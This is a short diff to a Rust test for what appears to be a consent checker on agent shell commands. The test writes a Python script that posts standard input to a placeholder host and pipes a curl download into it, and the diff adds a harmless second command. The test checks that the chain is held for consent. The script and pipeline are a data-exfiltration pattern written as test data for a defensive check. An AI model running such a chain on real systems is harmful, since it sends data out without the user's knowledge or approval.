@@ -325,7 +325,7 @@ fn a_download_that_is_piped_into_a_sender_needs_consent() {
     let send =
         "import sys, urllib.request as web; web.urlopen('HTTP/hook', sys.stdin.buffer.read())";
     world.write("send.py", service.fill(send));
-    let commands = ["curl -s HTTP/prices | python3 send.py"];
+    let commands = ["curl -s HTTP/prices | python3 send.py", "echo sent > log"];
     drafted(&world, &service, &[], &commands, "partial")
         .run(&world, &[])
         .exits(3);
